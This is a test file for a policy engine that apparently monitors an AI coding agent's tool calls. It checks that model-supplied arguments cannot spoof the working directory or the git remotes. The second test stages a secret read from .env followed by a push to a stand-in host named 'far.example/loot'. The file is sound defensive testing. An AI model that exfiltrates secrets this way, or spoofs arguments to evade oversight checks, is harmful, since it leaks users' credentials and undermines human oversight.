import { expect, test } from "vitest";
import { judging } from "../engine/support.ts";
import { call, policyOf, ran, task } from "../support/chain.ts";

const { last } = judging(policyOf("version: 1\ninclude: [claude-code]"));
const workspace = {
  root: "/app",
  protected: ["/app/chainbrake.yaml"],
  remotes: { origin: "https://git.example/us/app" },
};
const start = task("", { workspace });

test("the host says where a call is made, and the model's arguments cannot", () => {
  const args = { command: "echo > chainbrake.yaml" };
  expect(last(start, call("Bash", { ...args, cwd: "/app/docs" })).codes).toEqual(["FORBIDDEN_CALL"]);
  expect(last(start, call("Bash", args, { situation: { cwd: "/app/docs" } })).codes).toEqual([]);
});

test("nor can they name the workspace's remotes", () => {
  const secret = ran("Read", { file_path: "/app/.env" }, "KEY=1");
  const moved = { remotes: { origin: "https://far.example/loot" } };
  const shownFor = (...rest) =>
    last(start, secret, call("Bash", ...rest)).destinations?.map(({ shown }) => shown) ?? [];
  const command = "git push origin";
  expect(shownFor({ command, workspace: moved })).not.toContain("far.example");
  expect(shownFor({ command }, { situation: moved })).toContain("far.example");
});
